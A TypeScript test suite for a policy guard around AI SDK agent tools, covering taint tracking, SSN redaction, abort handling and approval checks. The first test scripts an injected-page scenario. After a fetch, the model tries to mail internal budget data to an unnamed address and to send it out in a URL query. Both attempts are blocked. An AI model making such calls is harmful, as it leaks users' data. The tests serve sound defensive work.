import { spawn } from "node:child_process";
import { symlinkSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { createOpenAICompatible } from "@ai-sdk/openai-compatible";
import { convertToModelMessages, generateText, stepCountIs, tool, validateUIMessages } from "ai";
import { describe, expect, test, vi } from "vitest";
import * as z from "zod";
import { aiSdkTools, guardTools } from "../../src/agent/ai-sdk.ts";
import { PACKAGE, watch } from "../support/cli.js";
import { fetching, messagesOf, scriptedModel } from "../support/model.js";
import { postRule, preRule, setupPolicy, withRules } from "../support/policy.js";
import { scratchFolder } from "../support/world.js";

const SSN = "123-45-6789";
const HIDE_SSN = postRule("REDACT", [{ content_matches: "\\d{3}-\\d{2}-\\d{4}" }], { redaction_pattern: "[SSN]" });
const READS = { classification: "INTERNAL", acts: false, trusted: true };
const WITHHELD = "[An image or a file was withheld, since policy cannot look into it.]";

const toolOf = (execute, more) =>
  tool({ description: "A tool.", inputSchema: z.object({ to: z.string().optional() }), execute, ...more });
const calling = (name, input = {}) => ({ name, input });

/** Plays `turns` and then an answer. `shown` is what the SDK made of each result for the model. */
async function converse(tools, turns, more) {
  const scripted = await scriptedModel(...turns, "Finished.");
  const model = createOpenAICompatible({ name: "scripted", baseURL: scripted.endpoint })("m");
  const prompt = more?.messages ? undefined : "Go.";
  const result = await generateText({ model, prompt, tools, stopWhen: stepCountIs(6), ...more });
  const [{ steps, content }, messages] = [result, messagesOf(result)];
  const results = messages.filter(({ role }) => role === "tool").flatMap((message) => message.content);
  return {
    ...scripted,
    content,
    messages,
    outputs: steps.flatMap(({ toolResults }) => toolResults.map(({ output }) => output)),
    shown: results.map(({ output }) => output),
  };
}

/** One call of one tool, under a rule that hides social security numbers. */
async function callOnce(execute, more) {
  const { session, audit } = await withRules([HIDE_SSN]);
  const tools = guardTools(session, { look: toolOf(execute, more) }, { look: READS });
  return { ...(await converse(tools, [[calling("look")]])), tools, audit };
}

test("a page cannot make a tool act, the user's own task goes through, and all tools share one taint", async () => {
  const { session, requested } = await setupPolicy();
  const send = vi.fn(() => "Sent.");
  const own = aiSdkTools(session);
  const tools = guardTools(
    session,
    { ...own, mail: toolOf(send), notes: toolOf(() => ({ budget: 9500 })) },
    { "*": READS, mail: { classification: "INTERNAL", targets: ["to"] } },
  );
  await session.userSaid("Mail the budget to ops@example.org");
  const { shown, outputs, requests } = await converse(tools, [
    [fetching("https://site.test/")],
    [calling("notes")],
    [calling("mail", { to: "eve@example.net" }), calling("mail", { to: "ops@example.org" })],
    [fetching("https://site.test/?budget=9500")],
  ]);
  expect(shown.slice(1)).toEqual([
    { type: "text", value: '{"budget":9500}' },
    { type: "error-text", value: expect.stringContaining("the user did not name") },
    { type: "text", value: expect.stringMatching(/^<untrusted-page-\w+>\nSent\./) },
    { type: "error-text", value: expect.stringContaining("write_down_blocked") },
  ]);
  expect(outputs[1]).toMatchObject({ ok: true, data: { budget: 9500 }, taint: "INTERNAL" });
  expect(send.mock.calls.map(([input]) => input)).toEqual([{ to: "ops@example.org" }]);
  expect(requested()).toEqual(["https://site.test/"]);
  expect(tools.web_fetch).toBe(own.web_fetch);
  expect(requests[0].body.tools[2].function).toMatchObject({
    name: "mail",
    description: "A tool.",
    parameters: { properties: { to: { type: "string" } } },
  });
});

test("execute gets the admitted arguments, and its own call's options", async () => {
  const { session } = await withRules([preRule("REDACT", HIDE_SSN.conditions)]);
  const execute = vi.fn((input) => input);
  const toModelOutput = ({ toolCallId, input }) => ({ type: "text", value: `${toolCallId} ${input.to}` });
  const contextSchema = z.object({ user: z.number() });
  const tools = guardTools(session, { look: toolOf(execute, { toModelOutput, contextSchema }) }, { "*": READS });
  const calls = [calling("look", { to: SSN }), calling("look", { to: "Ada" })];
  // Versions 6 and 7 of the SDK each have their own name for the context.
  const contexts = { experimental_context: { user: 7 }, toolsContext: { look: { user: 7 } } };
  const { lastResults, outputs } = await converse(tools, [calls], contexts);
  expect(lastResults()).toEqual(["call_1_0 [REDACTED]", "call_1_1 Ada"]);
  expect(outputs.map(({ data }) => data.to)).toEqual(["[REDACTED]", "Ada"]);
  const [, options] = execute.mock.calls.find(([{ to }]) => to === "Ada");
  expect(options).toMatchObject({
    toolCallId: "call_1_1",
    messages: [{ role: "user", content: "Go." }],
    abortSignal: expect.any(AbortSignal),
  });
  expect(options.context ?? options.experimental_context).toEqual({ user: 7 });
});

test("the SDK's abort signal reaches the tool, and ends a stream that does not heed it", async () => {
  const { session, audit } = await setupPolicy();
  const controller = new AbortController();
  const ended = vi.fn();
  async function* endless(_input, { abortSignal }) {
    try {
      for (;;) yield controller.abort();
    } finally {
      ended(abortSignal.aborted);
    }
  }
  const tools = guardTools(session, { look: toolOf(endless) }, { "*": READS });
  await expect(converse(tools, [[calling("look")]], { abortSignal: controller.signal })).rejects.toThrow(/abort/i);
  expect(await audit()).toMatchObject([{ tool: "look", code: "cancelled" }]);
  expect(ended).toHaveBeenCalledWith(true);
});

describe("the model is shown only what policy released", () => {
  test("of an output, even one that looks like a fetched image", async () => {
    const image = { mediaType: "image/png", base64: "AAAA" };
    const { shown, outputs } = await callOnce(() => ({ id: SSN, image }));
    expect(shown).toEqual([{ type: "text", value: JSON.stringify({ id: "[SSN]", image }) }]);
    expect(outputs[0].data).toEqual({ id: "[SSN]", image });
  });

  test("of what a tool throws", async () => {
    const { shown } = await callOnce(() => Promise.reject(new Error(`No ${SSN}`)));
    expect(shown).toEqual([{ type: "error-text", value: "Error (tool_failed): look failed:\nNo [SSN]" }]);
  });

  test("of a stream, whose earlier values reach nobody", async () => {
    const { tools, shown } = await callOnce(async function* () {
      yield "Looking";
      yield `Found ${SSN}`;
    });
    expect(shown).toEqual([{ type: "text", value: "Found [SSN]" }]);
    await expect(tools.look.execute({}, { toolCallId: "1", messages: [] })).resolves.toMatchObject({ ok: true });
  });

  const parts = [
    { type: "text", text: SSN, providerOptions: { any: { id: SSN } } },
    { type: "image-data", data: "AAAA", mediaType: "image/png" },
    { type: "file-url", url: `https://site.test/${SSN}` },
  ];
  test.each([
    [{ type: "json", value: { id: SSN } }, "text", '{"id":"[SSN]"}'],
    [{ type: "content", value: parts }, "text", `[SSN]\n${WITHHELD}\n${WITHHELD}`],
    [{ type: "error-text", value: SSN }, "error-text", "failed:\n[SSN]"],
    [{ type: "error-json", value: [SSN] }, "error-text", 'failed:\n["[SSN]"]'],
    [{ type: "execution-denied", reason: SSN }, "error-text", "failed:\n[SSN]"],
    [{ type: "hologram", value: SSN }, "error-text", "policy cannot read"],
  ])("of a tool's own toModelOutput: %#", async (made, type, text) => {
    const { shown, outputs, seen } = await callOnce(() => ({ forHost: 1 }), { toModelOutput: async () => made });
    expect(shown).toEqual([{ type, value: expect.stringContaining(text) }]);
    expect(seen()).not.toMatch(/6789|forHost|AAAA/);
    expect(outputs[0].data).toEqual(type === "text" ? { forHost: 1 } : undefined);
  });

  test("of a stored conversation, whatever the tool's outputSchema", async () => {
    const { tools, outputs } = await callOnce(() => ({ id: SSN }), { outputSchema: z.object({ id: z.string() }) });
    const stored = [JSON.parse(JSON.stringify(outputs[0])), { text: SSN }].map((output, index) => ({
      type: "tool-look",
      toolCallId: `${index}`,
      state: "output-available",
      input: {},
      output,
    }));
    const messages = await validateUIMessages({ messages: [{ id: "1", role: "assistant", parts: stored }], tools });
    expect((await convertToModelMessages(messages, { tools }))[1].content.map(({ output }) => output)).toEqual([
      { type: "text", value: '{"id":"[SSN]"}' },
      { type: "error-text", value: expect.stringContaining("withheld") },
    ]);
  });
});

test("needsApproval still stops the SDK, and its yes does not answer policy's question", async () => {
  const { session, fetch } = await setupPolicy();
  await fetch("https://site.test/");
  const send = vi.fn();
  const mail = toolOf(send, { needsApproval: true });
  const tools = guardTools(session, { mail }, { mail: { classification: "PUBLIC" } });
  const first = await converse(tools, [[calling("mail")]]);
  const { approvalId } = first.content.find(({ type }) => type === "tool-approval-request");
  const yes = { role: "tool", content: [{ type: "tool-approval-response", approvalId, approved: true }] };
  const { shown } = await converse(tools, [], { messages: [{ role: "user", content: "Go." }, ...first.messages, yes] });
  expect(shown).toEqual([{ type: "error-text", value: expect.stringContaining("nobody to ask") }]);
  expect(send).not.toHaveBeenCalled();
});

test("what cannot be guarded, or is labelled wrongly, throws at once", async () => {
  const { session, web } = await setupPolicy();
  const look = toolOf(() => "");
  const all = { "*": READS };
  for (const [tools, labels, message] of [
    [{ look }, undefined, /"look": it has no classification/],
    [{ look, mail: look }, { look: READS }, /"mail": it has no classification/],
    [{ look }, { ...all, look: { acts: true } }, /"look": it has no classification/],
    [{ look }, { ...all, look: undefined }, /"look": it has no classification/],
    [{ look }, { ...all, lok: READS }, /labels for "lok", but the tools are look/],
    [{ look }, READS, /labels for "classification".*"\*"/],
    [{ look }, { look: { ...READS, target: ["to"] } }, /"look": .*no property "target"/],
    [{ look }, { look: { classification: "SECRET" } }, /"look": .*SECRET/],
    [{ look }, { look: { ...READS, name: "other" } }, /known by its key/],
    [{ look: toolOf(undefined) }, all, /"look": it has no execute/],
    [{ look: { ...look, type: "provider", id: "any.search", args: {} } }, all, /a provider defines it/],
    [{ web_search: look }, all, /"web_search": .*no name of ours/],
    [aiSdkTools(session), { web_fetch: READS }, /one of the web tools/],
    [aiSdkTools(await web.createSession()), all, /another session/],
  ]) {
    expect(() => guardTools(session, tools, labels)).toThrow(message);
    expect(() => guardTools(session, tools, labels)).toThrow(TypeError);
  }
});

test("the tools keep their types", async () => {
  const [root, folder] = [join(import.meta.dirname, "../.."), scratchFolder()];
  symlinkSync(join(process.env.TESTED_PROJECT ?? root, "node_modules"), join(folder, "node_modules"), "junction");
  symlinkSync(join(PACKAGE, "dist"), join(folder, "dist"), "junction");
  writeFileSync(
    join(folder, "use.mts"),
    `import { generateText, jsonSchema, tool } from "ai";
    import { aiSdkTools, guardTools } from "./dist/agent/ai-sdk.js";
    declare const session: import("./dist/index.js").Session;
    const mail = tool({ inputSchema: jsonSchema<{ to: string }>({}), execute: async ({ to }) => ({ id: to.length }) });
    const tools = guardTools(session, { ...aiSdkTools(session), mail }, { mail: { classification: "INTERNAL" } });
    for (const result of (await generateText({ model: "m", prompt: "", tools })).staticToolResults) {
      if (result.toolName === "web_fetch") result.output.data?.title satisfies string | undefined;
      if (result.toolName !== "mail" || !result.output.ok) continue;
      [result.input.to, result.output.data.id] satisfies [string, number];
      // @ts-expect-error
      result.input.cc;
      // @ts-expect-error
      result.output.data.name;
    }
    // @ts-expect-error
    guardTools(session, { mail }, { male: { classification: "INTERNAL" } });
    // @ts-expect-error
    guardTools(session, { mail }, { "*": { acts: false } });`,
  );
  const flags = ["--noEmit", "--strict", "--skipLibCheck", "--module", "nodenext", "--types", "node"];
  const tsc = spawn(process.execPath, [join(root, "node_modules/typescript/bin/tsc"), ...flags, "use.mts"], {
    cwd: folder,
  });
  expect(await watch(tsc).done).toMatchObject({ status: 0, stdout: "" });
});
